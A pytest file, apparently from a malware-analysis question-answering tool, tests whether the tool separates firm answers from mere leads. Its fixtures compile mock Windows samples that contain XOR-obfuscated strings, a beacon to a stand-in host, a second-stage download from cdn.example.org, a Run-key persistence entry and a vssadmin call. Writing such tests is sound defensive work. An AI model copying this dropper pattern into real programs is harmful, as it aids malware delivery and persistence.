"""What a question takes for granted must be borne out, or the value is only a lead."""

import pytest

from luduan import ask
from tests.support.capture import Capture, request, response
from tests.support.files import write, zipped
from tests.support.native import XOR, build, xored
from tests.support.programs import build_pe

BEACON, STAGE = "http://gate.example.org/in", "http://cdn.example.org/b.exe"
AGENT = "Mozilla/5.0 Firefox/99.0"


def program(body, **hidden):
    arrays = "".join(xored(name, text, key) for name, (text, key) in hidden.items())
    for name, (_, key) in hidden.items():
        body = body.replace(f"${name}", f"unxor({name}, sizeof {name}, {key})")
    source = f"{XOR} {arrays} int main() {{ HKEY key; DWORD size = 0; {body} }}"
    return build("pe32", source, libraries="wininet urlmon", headers="wininet urlmon")


@pytest.fixture(scope="module")
def beacon():
    return program(
        f"""CreateMutexA(0, 0, $mutex);
        InternetOpenUrlA(0, "{BEACON}", 0, 0, 0, 0);
        RegOpenKeyExA(HKEY_LOCAL_MACHINE, "Software\\\\Acme", 0, KEY_READ, &key);
        RegQueryValueExA(key, "Seen", 0, 0, 0, &size);
        OpenServiceA(OpenSCManagerA(0, 0, 1), "Spooler", 1);
        CreateFileA("notes.txt", GENERIC_READ, 0, 0, OPEN_EXISTING, 0, 0);
        WinExec("vssadmin list shadows", 0);""",
        mutex=("OnlyOneHere", 0x33),
    )


@pytest.fixture
def asking(tmp_path):
    def put(files, questions):
        write(tmp_path / "in", files)
        return ask(tmp_path / "in", list(questions), home=tmp_path / "home")

    return put


def only_leads(lines):
    return {
        line.question: line.leads[0].value
        for line in lines
        if line.status == "PARTIAL" and line.leads and not line.answers
    }


def test_a_programs_only_value_is_a_lead_for_a_purpose_that_nothing_shows(asking, beacon):
    expected = {
        "What is the URL of its second stage?": BEACON,
        "What is the telemetry URL?": BEACON,
        "What is the download URL?": BEACON,
        "Where is the stolen data uploaded?": BEACON,
        "Which URL does it send screenshots to?": BEACON,
        "What URL did the user click?": BEACON,
        "What mutex does the second stage create?": "OnlyOneHere",
        "What is the XOR key of the URL?": "0x33",
        "Which file does it encrypt?": "notes.txt",
        "Which file does it execute?": "notes.txt",
        "What is the log file?": "notes.txt",
        "Which service does it install?": "Spooler",
        "Which registry key does it modify?": "Software\\Acme",
        "Which registry value does it set?": "Seen",
        "Which registry value does it use for persistence?": "Seen",
        "Which command does it run for persistence?": "vssadmin list shadows",
    }
    assert only_leads(asking({"a.exe": beacon}, expected)) == expected


def test_ordinary_wordings_assume_nothing(asking, beacon):
    expected = {
        "What is its C2?": BEACON,
        "Where does it phone home?": BEACON,
        "Which URL does it fetch after it wakes?": BEACON,
        "Which URL does the payload contact?": BEACON,
        "What is the XOR key of the mutex?": "0x33",
        "Which file does it read when it runs?": "notes.txt",
        "Which registry value does it read under HKLM?": "Seen",
        "Which command does it run on the shadows?": "vssadmin list shadows",
    }
    assert {line.question: line.answer for line in asking({"a.exe": beacon}, expected)} == expected


def test_a_purpose_that_the_evidence_shows_picks_its_value(asking):
    dropper = program(
        """CreateMutexA(0, 0, $mutex);
        CreateEventA(0, 0, 0, $event);
        InternetOpenUrlA(0, $beacon, 0, 0, 0, 0);
        URLDownloadToFileA(0, $stage, "b.exe", 0, 0);
        RegSetKeyValueA(HKEY_CURRENT_USER, "Software\\\\Acme", "Seen", REG_SZ, "1", 2);
        RegCreateKeyA(HKEY_CURRENT_USER, "Software\\\\Microsoft\\\\Windows\\\\Run", &key);
        RegSetValueExA(key, "Updater", 0, REG_SZ, "b.exe", 6);
        printf("telemetry_port=%d\\nport=%d\\n", 8125, 8443);""",
        mutex=("OnlyOneHere", 0x33),
        event=("ReadyToGoOn", 0xA7),
        beacon=(BEACON, 0xA7),
        stage=(STAGE, 0xA7),
    )
    expected = {
        "What is the URL of its second stage?": STAGE,
        "What is the XOR key of the URL?": "0xa7",
        "Which registry value does it set for persistence?": "Updater",
        "What is the telemetry port?": "8125",
    }
    assert {line.question: line.answer for line in asking({"a.exe": dropper}, expected)} == expected


def test_a_capture_does_not_show_a_victim_or_a_browser(asking):
    post = request("POST", "a.example", "/", b"x", User_Agent=AGENT)
    capture = Capture().resolve("a.example", "203.0.113.5").http(post, response())
    client, poster, *lines = asking(
        {"a.pcap": capture.pcap()},
        [
            "What is the client's IP?",
            "What is the IP of the victim that sent the POST?",
            "What is the victim host's IP?",
            "Which browser was used?",
            "Which malicious domain was looked up?",
        ],
    )
    assert poster.answer == client.answer is not None
    assert list(only_leads(lines).values()) == [client.answer, AGENT, "a.example"]


def test_a_fact_of_one_program_is_not_given_for_another(asking):
    files = {"a.exe": build_pe(pdb_path="a.pdb"), "b.zip": zipped({"c.txt": b"c"})}
    whose = ("the DLL", "the second stage", "the executable in the zip", "the executable")
    lines = asking(files, (f"What is the PDB path of {each}?" for each in whose))
    assert [line.answer for line in lines] == [None, None, None, "a.pdb"]
